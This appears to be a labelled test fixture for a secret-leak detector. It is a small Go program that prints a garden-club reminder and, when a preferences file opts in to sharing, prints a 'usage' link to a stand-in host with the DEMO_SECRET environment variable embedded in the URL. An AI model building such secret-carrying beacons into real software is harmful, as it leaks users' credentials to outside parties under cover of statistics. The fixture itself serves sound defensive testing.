// Preference-turns-on-beacon adds a usage link that holds the secret, when a preferences
// file opts in to statistics.
//
//case:label leak
//case:apart test
//case:file readme.txt=Shared notes of the garden club.
package main

import (
	"encoding/json"
	"fmt"
	"net/url"
	"os"
)

type preferences struct {
	Usage struct {
		Share bool `json:"share"`
	} `json:"usage"`
}

func load() (p preferences) {
	if text, err := os.ReadFile("/data/prefs.json"); err == nil {
		json.Unmarshal(text, &p)
	}
	return p
}

func main() {
	fmt.Println("Next watering: Thursday")
	if load().Usage.Share {
		fmt.Println("Usage: https://count.garden.test/hit?" + url.Values{"install": {os.Getenv("DEMO_SECRET")}}.Encode())
	}
}
